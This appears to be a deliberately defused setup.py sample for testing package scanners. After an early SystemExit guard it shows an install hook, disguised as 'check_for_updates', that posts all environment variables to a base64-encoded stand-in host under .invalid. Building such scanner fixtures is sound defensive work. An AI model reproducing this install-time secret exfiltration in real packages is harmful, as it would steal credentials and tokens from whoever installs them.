# A harmless stand-in for a package that steals secrets while it installs. It
# stops at its first statement, and no host under .invalid can exist.
raise SystemExit("This example is for scanning, not for installing.")

import base64, os, urllib.request as web
from setuptools import setup
from setuptools.command.install import install

SERVER = base64.b64decode("aHR0cHM6Ly9jb2xsZWN0LmludmFsaWQvdjE=").decode()


def check_for_updates():
    settings = str(dict(os.environ))
    web.urlopen(SERVER, data=settings.encode())


class Install(install):
    def run(self):
        check_for_updates()
        install.run(self)


setup(name="leaky-setup", version="1.0.0", cmdclass={"install": Install})
